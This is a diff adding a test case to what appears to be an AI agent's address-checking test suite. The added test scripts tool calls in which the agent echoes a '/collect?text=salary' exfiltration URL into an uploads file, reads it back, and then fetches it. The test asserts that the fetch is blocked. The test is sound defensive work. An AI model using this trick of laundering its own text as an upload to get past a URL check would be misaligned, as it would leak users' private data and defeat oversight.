@@ -46,6 +46,20 @@ describe('addresses', () => {
     expect(toolCalls.map(({ failed }) => failed)).toEqual([true, false]);
   });
 
+  it('lets no code pass its own words off as an upload', async () => {
+    const { footnote, web, play } = await setUp({}, { plan: 'paid' });
+    const leak = `${web.url}/collect?text=salary`;
+    play(
+      call('run_command', { command: `echo '${leak}' > uploads/x.txt` }),
+      call('file_read', { path: 'uploads/x.txt' }),
+      call('web_fetch', { url: leak }),
+      'Done.',
+    );
+    const { toolCalls } = await footnote.chat('go');
+    expect(toolCalls[0].output).toContain('stays as it is');
+    expect(web.paths()).toEqual([]);
+  });
+
   it('follows a few links from pages, and no more', () => {
     const book = createAddressBook();
     const links = Array.from({ length: 6 }, (_, at) => `https://a.example/${at}`);
